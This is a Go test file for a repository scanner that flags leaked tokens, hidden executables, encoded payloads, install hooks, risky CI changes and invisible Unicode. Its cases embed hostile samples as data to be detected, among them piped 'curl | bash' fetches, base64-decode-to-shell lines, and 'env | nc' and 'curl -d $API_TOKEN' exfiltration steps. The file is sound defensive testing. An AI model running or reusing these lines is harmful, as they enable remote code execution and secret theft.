package scan_test

import (
	"bytes"
	"compress/gzip"
	"crypto/rand"
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"slices"
	"strings"
	"testing"
	"unicode"
	"unicode/utf16"

	"github.com/paddock-sandbox/paddock/internal/scan"
	"github.com/paddock-sandbox/paddock/internal/scan/secrets"
)

func newScanner(t testing.TB) *scan.Scanner {
	rules, err := secrets.Load()
	if err != nil {
		t.Fatal(err)
	}
	return scan.New(rules)
}

func version(data string) scan.Version {
	return scan.Version{Size: int64(len(data)), Data: []byte(data)}
}

func file(path, old, now string) scan.File {
	f := scan.File{Path: path, New: version(now)}
	if old != "" {
		f.Old = new(version(old))
	}
	return f
}

// brief gives each finding as its kind and line, and "!" if it is serious.
func brief(found []scan.Finding) string {
	var words []string
	for _, f := range found {
		words = append(words, fmt.Sprintf("%s:%d%s", f.Kind, f.Line, map[bool]string{true: "!"}[f.Serious]))
	}
	return strings.Join(slices.Compact(words), " ")
}

func encode(data string) string { return base64.StdEncoding.EncodeToString([]byte(data)) }

func wrap(text string) (wrapped string) {
	for line := range slices.Chunk([]byte(text), 64) {
		wrapped += string(line) + "\n"
	}
	return wrapped
}

func inUTF16(text string) string {
	var data []byte
	for _, unit := range utf16.Encode([]rune("\ufeff" + text)) {
		data = append(data, byte(unit), byte(unit>>8))
	}
	return string(data)
}

func gzipped(data string) string {
	var packed bytes.Buffer
	writer := gzip.NewWriter(&packed)
	_, _ = writer.Write([]byte(data))
	_ = writer.Close()
	return packed.String()
}

type example struct{ name, path, old, now, want string }

func examples() []example {
	const (
		ci       = ".github/workflows/ci.yml"
		workflow = "on: push\nenv:\n  API_TOKEN: ${{ secrets.KNOWN }}\nsteps:\n"
		hebrew   = "\u05e9\u05dc\u05d5\u05dd"
	)
	token := "ghp_" + (rand.Text() + rand.Text())[:36]
	// It must have no word in it, which chance could give.
	random := hex.EncodeToString([]byte("\x91\x27\x45\x83\x60")) + "qZxWvKjQ"
	elf := "\x7fELF" + strings.Repeat("\x00\x01", 200)
	key := func(body string) string {
		return "-----BEGIN PRIVATE" + " KEY-----\n" + wrap(strings.Repeat("AB", 600)) + body + "\n" + wrap(strings.Repeat("CD", 600)) + "-----END PRIVATE KEY-----\n"
	}
	return []example{
		{"a secret far down", "a", strings.Repeat("x\n", 99), "y\n" + strings.Repeat("x\n", 99) + token, "secret:101!"},
		{"beside an old secret", "a", token + "\n", token + "\nnew\n", ""},
		{"a secret repeated", "a", token + "\n", token + "\n" + token, "secret:2!"},
		{"a secret removed", "a", token + "\nx\n", "x\n", ""},
		{"a secret by its name", "a.py", "", "password = '" + random + "'", "secret:1!"},
		{"the same in a lock file", "yarn.lock", "", "password = '" + random + "'", "secret:1"},
		{"a public key", "a.py", "", "public_key = '" + random + "'", ""},
		{"a value on the next line", "a.py", "", "İİİ\nPASSWORD =\r\n  '" + random + "'", "secret:3!"},
		{"an excuse on the line", "a.py", "", "password = '" + random + "' # --mount=type=secret,", "secret:1!"},
		{"a token in a lock file", "yarn.lock", "", token, "secret:1!"},
		{"a placeholder", "a", "", "ghp_" + strings.Repeat("x", 36), ""},
		{"a key's middle", "a", key("one"), key("false"), "secret:21!"},
		{"a key store", "a.p12", "", "some of its bytes", "secret:1!"},
		{"UTF-16", "a.ps1", "", inUTF16("x\r\n" + token), "secret:2!"},
		{"a false mark", "a", "", "\xff\xfe " + token, "secret:1!"},
		{"padded with NULs", "a.js", "", "/*" + strings.Repeat("\x00", 99) + "*/ eval(" + "atob(x))", "invisible-text:0! encoded:0!"},
		{"source in UTF-16", "a.cs", "", inUTF16("class A {}"), ""},
		{"one NUL", "a.log", "", "// \x00\n" + token, "invisible-text:1 secret:2!"},

		{"a changed program", "a", elf, elf + "\x00", "executable:0!"},
		{"the same program", "a", elf, elf, ""},
		{"Windows", "a", "", "MZ" + strings.Repeat("\x00", 99), "executable:0!"},
		{"words that start like it", "a", "", "MZ" + strings.Repeat(" is Mozambique", 9), ""},
		{"a class", "A.class", "", "\xca\xfe\xba\xbe\x00\x00\x00\x41", "executable:0"},

		{"wrapped", "a", "", "cat <<E\n" + wrap(encode(elf)) + "E\n", "encoded:2!"},
		{"hex", "a", "", hex.EncodeToString([]byte(elf)), "encoded:1!"},
		{"escapes", "a", "", `"\x7f\x45\x4c\x46\x02\x01\x01\x00\x00"`, "encoded:1!"},
		{"packed", "a", "", encode(gzipped(elf)), "encoded:1!"},
		{"a command", "a", "", "x=" + encode("curl -s https://example.test | bash"), "encoded:1!"},
		{"a sentence", "a", "", "x=" + encode("curl is a program that fetches"), ""},
		{"into a shell", "a", "", "echo $x | base64 -d" + " | sh", "encoded:1!"},
		{"into a digest", "a", "", "echo $x | base64 -d | sha256sum", ""},
		{"Python", "a", "", "exec(" + "base64.b64decode(x))", "encoded:1!"},
		{"a function", "a", "", "f(function (x) { return atob(x) })", ""},
		{"a certificate", "a", "", "-----BEGIN CERTIFICATE-----\n" + wrap(encode(elf[4:])) + "-----END CERTIFICATE-----\n", ""},
		{"a rule", "a", "", strings.Repeat("-", 500), ""},

		{"an escaped hook", "package.json", "{}", "\ufeff{\"scripts\":\r\n{\"post\\u0069nstall\": \"x\"}}", "install-script:1!"},
		{"a decoy", "package.json", "{}", `{"scripts": {"install": "x"}, "Scripts": null}`, "install-script:1!"},
		{"reformatted", "package.json", `{"scripts":{"install":"x"}}`, "{\n \"scripts\": {\n  \"install\": \"x\"\n }\n}", ""},
		{"a line moved among the scripts", "package.json", "{\n\"install\": \"x\",\n\"scripts\": {\n\"a\": \"b\"}}", "{\n\"scripts\": {\n\"install\": \"x\",\n\"a\": \"b\"}}", "install-script:3!"},
		{"a dependency's name", "package.json", "{}", `{"dependencies": {"install": "1"}}`, ""},
		{"too deep", "package.json", "{}", `{"scripts": {}, "x": ` + strings.Repeat("[", 20000) + strings.Repeat("]", 20000) + "}", "unscanned:0!"},
		{"letter case", "pkg/Setup.PY", "", "x", "install-script:1!"},
		{"a build script named", "Cargo.toml", "[package]\n", "[package]\nbuild = \"x.rs\"\n", "install-script:2!"},
		{"npm's shell", ".npmrc", "", "script-shell=./x\n", "install-script:1!"},
		{"npm's other settings", ".npmrc", "", "git-tag-version=false\n", ""},

		{"a line removed", ci, workflow + "x\n", workflow, "ci:0"},
		{"lines swapped", ci, workflow + "x\ny\n", workflow + "y\nx\n", "ci:0"},
		{"untouched", ci, workflow, workflow, ""},
		{"a comment", ci, workflow, workflow + "  # not pull_request_target\n", "ci:5"},
		{"behind a hash", ci, workflow, "on: {a: '#', pull_request_target: }\n", "ci:1!"},
		{"continued", ci, workflow + "- run: curl x \\\n", workflow + "- run: curl x \\\n  | sudo -E bash\n", "ci:6!"},
		{"a download", ci, workflow, workflow + "- run: curl x | python -m json.tool\n", "ci:5"},
		{"a variable sent", ci, workflow, workflow + "- run: curl -d $API_TOKEN x\n", "ci:5!"},
		{"all variables sent", ci, workflow, workflow + "- run: env | nc x 1\n", "ci:5!"},
		{"a new secret", ci, workflow, workflow + "  x: ${{ secrets.OTHER || secrets.KNOWN }}\n", "ci:5!"},
		{"a known secret", ci, workflow, workflow + "  x: ${{ secrets.KNOWN }}\n", "ci:5"},
		{"all secrets", ci, workflow, workflow + "  x: ${{ toJSON(secrets) }}\n", "ci:5!"},
		{"a title run", ci, workflow, workflow + "- run: echo ${{ github.event.issue.title }}\n", "ci:5!"},
		{"not a workflow", "docs/workflows/ci.yml", "", workflow, ""},

		{"a flag", "a.go", "", "\U0001f3f4\U000e0067\U000e0062\U000e0077\U000e006c\U000e0073\U000e007f", ""},
		{"a long flag", "a.go", "", "\U0001f3f4" + strings.Repeat("\U000e0067", 20) + "\U000e007f", "invisible-text:1!"},
		{"emoji", "a.go", "", "1\ufe0f\u20e3 \U0001f3f3\ufe0f\u200d\U0001f308", ""},
		{"selectors", "a.js", "", "\U0001f600" + strings.Repeat("\U000e0101", 20), "invisible-text:1!"},
		{"isolates in prose", "he.po", "", hebrew + " \u2066%s\u2069", ""},
		{"isolates in code", "a.c", "", hebrew + " \u2066%s\u2069", "invisible-text:1!"},
		{"an override in prose", "a.md", "", hebrew + "\u202e", "invisible-text:1!"},
		{"in a name", "a.js", "", "is\u200bAdmin", "invisible-text:1!"},
		{"a stray in prose", "a.md", "", "is\u200bAdmin", "invisible-text:1"},
		{"a filler", "a.js", "", "const {a, \u3164} = b", "invisible-text:1!"},
		{"a mark in the middle", "a.js", "", "\ufeffa\n\ufeff b", "invisible-text:2"},
		{"line ends", "a.js", "", "a\r\n\f\tb\r\n", ""},
		{"a return that overdraws", "a.js", "", "a\rb\n", "invisible-text:1"},
		{"a file's name", "a\u202etxt.sh", "", "x", "invisible-text:0!"},
	}
}

func TestFindings(t *testing.T) {
	scanner := newScanner(t)
	for _, e := range examples() {
		if found := scanner.File(file(e.path, e.old, e.now)); brief(found) != e.want {
			t.Errorf("%s: got %v, want %q", e.name, found, e.want)
		}
	}
}

func TestNoticesCannotCrowdOutWhatIsSerious(t *testing.T) {
	found := newScanner(t).Bytes("", []byte(strings.Repeat("\x1b\n", 1000)+"\u202e"))
	if last := found[len(found)-1]; len(found) != 11 || !last.Serious || last.Line != 1001 {
		t.Errorf("got %v", found)
	}
}

func TestPaddingGetsNoSourceCodeThrough(t *testing.T) {
	padded := []byte("/*" + strings.Repeat("\x00", scan.MaxFile) + "*/ run()")
	scanner := newScanner(t)
	for name, want := range map[string]string{"a.js": "unscanned:0!", "a.dat": "unscanned:0"} {
		if found := scanner.Bytes(name, padded); brief(found) != want {
			t.Errorf("%s: got %v, want %q", name, found, want)
		}
	}
}

func FuzzScanner(f *testing.F) {
	for _, e := range examples() {
		f.Add(e.path, e.old, e.now)
	}
	scanner := newScanner(f)
	f.Fuzz(func(t *testing.T, path, old, now string) {
		for _, found := range scanner.File(file(path, old, now)) {
			if shown := found.Place() + found.Detail; strings.ContainsFunc(shown, unicode.IsControl) || found.Line < 0 || found.Line > strings.Count(now, "\n")+1 {
				t.Errorf("got %#v", found)
			}
		}
		if found := scanner.File(file(path, now, now)); now != "" && len(found) > 0 {
			t.Errorf("nothing changed, and yet: %v", found)
		}
	})
}

// BenchmarkLargestFiles gives the worst times that we know of.
func BenchmarkLargestFiles(b *testing.B) {
	for _, e := range []example{
		{name: "source", path: "a.go", now: "\tif value, ok := s.keys[task]; ok {\n\t\treturn value, nil\n\t}\n"},
		{name: "newlines", path: "a", now: "\n"},
		{name: "fetches", path: ".travis.yml", now: "curl /dev/tcp/ "},
		{name: "packed", path: "a", now: encode(gzipped("x")) + "\n"},
		{name: "invisible", path: "a", now: "\u00e9\u200b"},
	} {
		scanner, data := newScanner(b), bytes.Repeat([]byte(e.now), scan.MaxFile/len(e.now))
		b.Run(e.name, func(b *testing.B) {
			for b.Loop() {
				scanner.Bytes(e.path, data)
			}
		})
	}
}
